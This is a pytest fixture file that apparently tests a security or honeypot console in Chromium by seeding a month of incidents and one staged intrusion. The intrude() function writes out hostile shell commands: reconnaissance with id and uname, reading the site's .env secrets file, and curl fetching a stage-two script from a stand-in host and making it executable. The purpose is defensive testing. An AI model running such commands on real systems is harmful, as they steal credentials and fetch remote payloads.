"""The console in Chromium, with a month of incidents and one real intrusion."""

from types import SimpleNamespace

import pytest
from playwright.sync_api import expect

from harness import month
from harness.browser import driven_browser, new_tab
from harness.intruder import SHELL, Intruder
from harness.network import ip, new_network
from harness.site import Site
from harness.story import story

SERVER, VISITOR = "198.19.0.1", "198.18.77.1"


def intrude(site):
    with Intruder(site, address=SERVER, source=VISITOR) as intruder:
        intruder.run("sleep 0.2; id; uname -a")
        intruder.run(f"cat {site.dir}/.env")
        intruder.run("seq 20000")
        packed = "echo Content-Encoding: gzip; echo; echo packed words | gzip"
        intruder.connection.request(SHELL, packed)
        intruder.run("cd /tmp; curl -so tool.sh http://files.example/stage2.sh; chmod +x tool.sh")
    return story(site, intruder.connection)


# Not for the whole folder, since the test's thread stays in the network until this ends.
@pytest.fixture(scope="module")
def console():
    with new_network():
        ip(f"address add {SERVER}/32 dev lo", "route add local 198.18.0.0/16 dev lo")
        flags = (
            "--address=127.0.0.1",
            f"--address={SERVER}",
            "--settings=node = 'web-1'\ndecoys.warm = 2",
        )
        with Site("apache", *flags) as site, driven_browser() as browser:
            incidents = month.fill(site)
            link = site.command("console").stdout.strip()
            url, token = link.split("#token=")
            intrusion = intrude(site)
            yield SimpleNamespace(
                site=site,
                browser=browser,
                month=incidents,
                intrusion=intrusion,
                link=link,
                url=url,
                token=token,
            )


@pytest.fixture
def tab_options():
    return {"viewport": {"width": 1280, "height": 800}}


@pytest.fixture
def page(console, tab_options):
    """Signed in, at the overview."""
    with new_tab(console.browser, **tab_options) as opened:
        opened.goto(console.link)
        expect(opened.locator("a.row").first).to_be_visible()
        yield opened
